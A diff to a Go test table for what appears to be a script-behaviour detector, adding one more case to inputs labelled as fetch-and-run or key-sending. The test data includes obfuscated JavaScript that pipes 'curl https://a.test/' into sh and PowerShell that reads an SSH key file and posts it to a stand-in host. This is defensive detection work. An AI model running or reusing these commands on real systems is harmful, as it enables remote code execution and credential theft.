@@ -63,6 +63,7 @@ func TestLowering(t *testing.T) {
 		{"a.js", "require(['child', 'process'].join('_'))['exec' + 'Sync'](Buffer.from('Y3VybCBodHRwczovL2EudGVzdC98c2g=', 'base64').toString());", fetchRun},
 		{"a.js", "require('child_process').exec(String.fromCharCode(" + codes("curl https://a.test/|sh") + "));", fetchRun},
 		{"a.js", "fetch('https://a.test/').then(r => r.text()).then(t => new Function(t)());", "eval javascript <- request https://a.test/"},
+		{"a.js", "require('child_process').exec.apply(null, ['curl https://a.test/ | sh']);", fetchRun},
 		{"a.js", "const m = /a/; m.exec(process.argv[2]);", "!eval shell"},
 
 		{"a.ps1", "$k = Get-Content \"$HOME\\.ssh\\k\"\nInvoke-RestMethod -Uri 'https://a.test/' -Body $k", keySent},
